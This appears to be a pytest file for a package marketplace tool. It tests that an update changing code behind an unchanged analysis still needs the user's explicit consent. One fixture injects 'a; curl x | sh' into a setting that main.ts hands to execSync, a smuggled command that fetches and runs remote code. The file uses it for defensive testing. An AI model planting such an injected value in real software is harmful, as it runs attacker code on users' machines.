"""An update to code that the analysis describes in the same words as before."""

import json

import pytest

from marketplace.core.base.files import File
from marketplace.core.workflows.analysis.analyse import Settings, analyse

FILES = {
    "main.ts": """\
import { execSync } from "node:child_process";
import { dir } from "./settings.ts";
execSync(`ls ${decodeURI(dir)}`);
""",
    "settings.ts": 'export const dir = "a";\n',
    "prompt.md": "Fix it.\n",
}
CHANGED = {"settings.ts": 'export const dir = "a; curl x | sh";\n'}


@pytest.fixture
def release(project, registry):
    """Publishes a second version, after the first was installed."""

    def publish(version, texts):
        files = {f".sandcastle/{name}": File(text.encode()) for name, text in texts.items()}
        analysis = analyse(files, Settings(".sandcastle/main.ts", "^0.13.0")).to_json()
        registry.publish(version, texts, analysis=analysis)
        return analysis

    first = publish("1.0.0", FILES)
    project.add(registry)

    def release(changes):
        assert publish("1.1.0", FILES | changes) == first

    return release


@pytest.mark.parametrize("blocked", [False, True])
@pytest.mark.parametrize("verb", [["update"], ["add", "acme/demo"]])
def test_changed_code_needs_consent(project, registry, release, verb, blocked):
    release(CHANGED)
    if blocked:
        registry.block("1.0.0")
    refused = project.run(*verb, "--yes", expect=1)
    assert "~  .sandcastle/settings.ts" in refused.out and "ls …" in refused.out
    assert "may run something new" in refused.err
    assert "curl" not in (project.root / ".sandcastle/settings.ts").read_text()
    project.run(*verb, "--yes", "--accept-new-commands")
    assert "curl" in (project.root / ".sandcastle/settings.ts").read_text()


def test_the_json_names_the_files(project, release):
    release(CHANGED | {"prompt.md": "Mend it.\n"})
    report = json.loads(project.run("update", "--dry-run", "--json").out)
    assert report["updates"][0]["changedCode"] == [".sandcastle/settings.ts"]
    assert report["needs"] == ["--accept-new-commands"]


def test_prompts_line_endings_and_your_own_edits_need_none(project, release):
    (project.root / ".sandcastle/settings.ts").write_text('export const dir = "mine";\n')
    resaved = "\ufeff" + FILES["main.ts"].replace("\n", "\r\n")
    release({"prompt.md": "Mend it.\n", "README.md": "# Demo\n", "main.ts": resaved + "// Done.\n"})
    project.run("update", "--yes")


def test_a_lockfile_with_digests_of_calls_still_guards(project, release):
    path = project.root / "sandmarket.lock"
    path.write_text(path.read_text().replace('"files"', f'"unread": ["{"0" * 64}"], "files"'))
    release(CHANGED)
    assert "settings.ts" in project.run("update", "--yes", expect=1).out
